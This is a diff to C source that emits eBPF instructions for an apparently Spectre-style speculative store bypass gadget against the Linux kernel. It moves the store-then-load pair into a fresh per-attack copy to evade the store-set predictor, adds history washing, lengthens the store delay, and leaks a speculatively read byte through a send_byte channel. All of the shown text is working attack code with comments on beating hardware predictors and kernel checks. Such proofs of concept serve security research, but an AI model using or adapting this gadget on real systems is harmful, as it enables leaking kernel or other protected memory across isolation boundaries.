@@ -7,18 +7,22 @@
  */
 #include "gadget.h"
 
-/* One violation teaches the store-set predictor about this load, so each attack needs a new one. */
-const unsigned int gadget_copies = 48;
+enum { SLOT = -8, OTHER_SLOT = -16, DELAY_ADDITIONS = 160 };
 
-enum { SLOT = -8, OTHER_SLOT = -16, DELAY_ADDITIONS = 128 };
+static const enum reg is_attack = R1, array = R2, first = R3, late = R4, zero = R5, byte = R6;
+
+static void store_then_load(void)
+{
+	store(BPF_DW, late, 0, array);
+	load(BPF_DW, byte, FP, SLOT);
+}
 
 void emit_gadget(void)
 {
-	const enum reg is_attack = R1, array = R2, first = R3, late = R4, zero = R5, byte = R6;
 	struct label chosen = { 0 };
 
 	/*
-	 * A harmless run warms this copy's code, and must cause no violation: its slot holds the
+	 * A harmless run warms the code, and must cause no violation: its slot holds the
 	 * pointer from the start, and its late store goes elsewhere.
 	 */
 	load_input(is_attack, INPUT_IS_ATTACK);
@@ -31,6 +35,8 @@ void emit_gadget(void)
 	alu_constant(BPF_ADD, late, SLOT - OTHER_SLOT);
 	place(&chosen);
 	store(BPF_DW, FP, SLOT, first);
+	/* From here on an attack must look like training, or it loses time to mispredictions. */
+	wash_history(R7);
 
 	/*
 	 * Linux allows only known offsets on a stack pointer, which leaves two ways to delay one.
@@ -42,9 +48,9 @@ void emit_gadget(void)
 	load_slowly(zero);
 	alu_constant(BPF_AND, zero, 0);
 	alu(BPF_ADD, late, zero);
-	store(BPF_DW, late, 0, array);
 
-	load(BPF_DW, byte, FP, SLOT);
+	/* After one violation, the store-set predictor makes that load wait for that store. */
+	fresh_copy_of(store_then_load);
 	load(BPF_B, byte, byte, 0);
 	send_byte(byte, R7);
 }
